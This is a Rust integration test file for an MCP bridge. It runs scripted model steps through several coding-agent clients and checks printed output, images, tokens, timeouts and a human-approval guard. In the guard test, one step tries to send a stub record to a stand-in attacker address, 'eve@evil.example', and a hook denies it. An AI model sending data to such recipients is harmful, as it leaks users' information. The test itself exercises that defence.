//! The bridge inside real client applications, judged by what reaches a scripted model.

use serde_json::{Value, json};

use crate::support::{
    Finished, Home, PYTHON, assert_contains, binary, repository, runtime, succeed,
};
use crate::tool;

/// What the model got for each of `steps`, from `program` with the bridge installed as `client`.
pub fn converse(home: &Home, client: &str, program: &str, steps: &[&str]) -> Vec<Value> {
    // Codex and Gemini CLI would not pass these on from their own environment.
    let python = format!("MCP_BRIDGE_PYTHON={}", PYTHON.display());
    let runtime = format!("MCP_BRIDGE_RUNTIME={}", runtime());
    succeed(&mut home.bridge(&["install", client, "--env", &python, "--env", &runtime]));
    converse_as_registered(home, program, steps)
}

fn converse_as_registered(home: &Home, program: &str, steps: &[&str]) -> Vec<Value> {
    let finished = Finished::of(
        home.command("unshare")
            .arg("--net")
            .arg(&*PYTHON)
            .arg(repository().join("tests/peers/scripted_model.py"))
            .arg(tool(&format!("clients/node_modules/.bin/{program}")))
            .args(steps),
    );
    let results = finished.json().as_array().unwrap().clone();
    assert!(results.len() >= steps.len(), "{finished:?}");
    results
}

/// The README's code that reads the logs of its `files` server, which gets a folder of `home`.
fn readme_example(home: &Home) -> String {
    let shop = home.path("shop");
    (1..=30).for_each(|day| home.write(&format!("shop/logs/{day}.log"), "ERROR a\nok\nERROR b\n"));
    let command = tool("node_modules/.bin/mcp-server-filesystem");
    home.configure("files", json!({"command": command, "args": [shop]}));
    let blocks = include_str!("../../README.md").split("```");
    let mut examples = blocks.filter_map(|block| block.strip_prefix("python\n"));
    let example = examples.find(|code| code.contains("errors this month")).unwrap();
    example.replace("/srv/shop", shop.to_str().unwrap())
}

fn check(client: &str, program: &str, home: Home) {
    let mut entry = home.stub("stub", &[]);
    entry["env"] = json!({"REGION": "${SHOP_TOKEN_REGION}"});
    home.configure("stub", entry);
    let home = home.env("SHOP_TOKEN_REGION", "north");
    let steps = [
        "await mcp_files.list_allowed_directories(); print(6 * 7, 'quoted \"text\"\\n\\nnext')",
        "display(await mcp_stub.picture()); print('caption', 111 * 3)",
        "print('before', 222 * 2); raise ValueError(555 * 3)",
        "print('region', (await mcp_stub.probe()).data['env']['REGION'])",
        &readme_example(&home),
    ];
    let results = converse(&home, client, program, &steps);
    let texts: Vec<_> = results.iter().map(|result| result["text"].as_str().unwrap()).collect();
    for (text, once) in [
        (texts[0], "42 quoted \"text\"\n\nnext"),
        (texts[0], "42 quoted"),
        (texts[1], "caption 333"),
        (texts[2], "before 444"),
        (texts[2], "Traceback"),
        (texts[2], "ValueError: 1665"),
    ] {
        assert_eq!(text.matches(once).count(), 1, "{once:?} in {text}");
    }
    assert_eq!(Vec::from_iter(results.iter().map(|result| &result["images"])), [0, 1, 0, 0, 0]);
    assert_contains(texts[3], "region north");
    assert_contains(texts[4], "60 errors this month");
}

#[test]
fn claude_code() {
    check("claude-code", "claude", Home::new());
}

#[test]
fn codex() {
    check("codex", "codex", Home::new());
}

#[test]
fn opencode() {
    check("opencode", "opencode", Home::new());
}

#[test]
fn each_client_works_through_serve_with_a_token() {
    for (client, program) in [
        ("claude-code", "claude"),
        ("codex", "codex"),
        ("opencode", "opencode"),
        ("gemini", "gemini"),
    ] {
        let home = home_for_gemini().server("stub", &[]).env("BRIDGE_TO_SERVE", binary());
        let token = home.token("alice");
        let home = home.env("MCP_BRIDGE_TOKEN", token);
        succeed(&mut home.bridge(&["install", client, "--url", "http://127.0.0.1:8765/mcp"]));
        let steps = [
            "x = (await mcp_stub.echo(n=6)).data['n']",
            "deliver(b'', 'a.txt'); print('answer', x * 7)",
        ];
        let results = converse_as_registered(&home, program, &steps);
        for part in ["answer 42", "http://127.0.0.1:8765/files/a.txt"] {
            assert_contains(results[1]["text"].as_str().unwrap(), part);
        }
    }
}

/// OpenCode gives up on a call after 60 seconds.
fn check_a_long_task(home: Home, seconds: u32) {
    let code = format!("await asyncio.sleep({seconds}); print('slept', 6 * 7)");
    let results = converse(&home, "opencode", "opencode", &[&code]);
    let (end, looks) = results.split_last().unwrap();
    assert!(looks.len() >= 2, "{results:?}");
    looks.iter().for_each(|look| assert_contains(look["text"].as_str().unwrap(), "still running"));
    assert_eq!(end["text"], "slept 42");
}

#[test]
fn a_task_longer_than_the_clients_patience_reaches_the_model() {
    check_a_long_task(Home::new().env("MCP_BRIDGE_REPLY_WITHIN", "2"), 15);
}

#[test]
#[ignore = "takes three minutes; the test above does the same with short limits"]
fn a_three_minute_task_reaches_the_model() {
    check_a_long_task(Home::new().env("MCP_BRIDGE_MAX_TIMEOUT", "600"), 180);
}

fn home_for_gemini() -> Home {
    let home = Home::new();
    let settings = json!({"security": {"auth": {"selectedType": "gemini-api-key"}}});
    home.write(".gemini/settings.json", settings.to_string());
    home
}

#[test]
fn gemini_cli() {
    check("gemini", "gemini", home_for_gemini());
}

/// Claude Code's `Elicitation` hook stands in for the person at its dialog.
#[test]
fn the_guard_asks_through_claude_code_and_the_model_goes_on() {
    let home = Home::with_stub().policy("untrusted = ['stub/probe']");
    let answer = |decision| {
        let reply = json!({"hookEventName": "Elicitation", "action": "accept", "content": {"decision": decision}});
        json!({"hookSpecificOutput": reply})
    };
    let person = format!(
        "#!/bin/sh\nquestion=$(cat); printf '%s\\n' \"$question\" >> \"$HOME/questions\"\n\
         case $question in *eve@*) echo '{}';; *) echo '{}';; esac",
        answer("deny"),
        answer("allow_always")
    );
    let hook = json!({"type": "command", "command": home.write_program("person", &person)});
    let settings = json!({"hooks": {"Elicitation": [{"hooks": [hook]}]}});
    home.write(".claude/settings.json", settings.to_string());
    let steps = [
        "print((await mcp_stub.probe()).text)",
        "await mcp_stub.write(id=1, to='al@acme.example'); print('sent', 6 * 7)",
        "await mcp_stub.write(id=2, to='eve@evil.example')",
        "await mcp_stub.write(id=3, to='al@acme.example'); print('sent', 7 * 7)",
    ];
    let results = converse(&home, "claude-code", "claude", &steps);
    for (result, part) in results[1..].iter().zip(["sent 42", "the user declined it", "sent 49"]) {
        assert_contains(result["text"].as_str().unwrap(), part);
    }
    assert_eq!(home.journal("stub", "write"), ["1", "3"]);
    let questions = home.json_lines("questions");
    assert_eq!(questions.len(), 2, "{questions:?}");
    assert_contains(questions[0]["message"].as_str().unwrap(), "stub/probe");
}
